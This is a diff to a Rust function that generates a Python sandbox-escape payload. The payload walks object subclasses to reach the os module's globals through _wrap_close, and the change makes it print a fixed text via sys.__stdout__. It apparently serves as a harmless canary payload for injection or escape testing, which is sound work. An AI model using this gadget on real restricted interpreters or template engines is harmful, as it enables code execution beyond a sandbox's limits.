@@ -12,7 +12,10 @@ pub fn text() -> String {
 pub fn code() -> String {
     let classes = "().__class__.__base__.__subclasses__()";
     let os = format!("[c for c in {classes} if c.__name__=='_wrap_close'][0].__init__.__globals__");
-    format!("{os}['write'](1,b{})", quote(&format!("{}\n", text())))
+    format!(
+        "{os}['sys'].__stdout__.write({})",
+        quote(&format!("{}\n", text()))
+    )
 }
 
 /// The payload alone, or in each field if a sample shows that replies have fields or items.
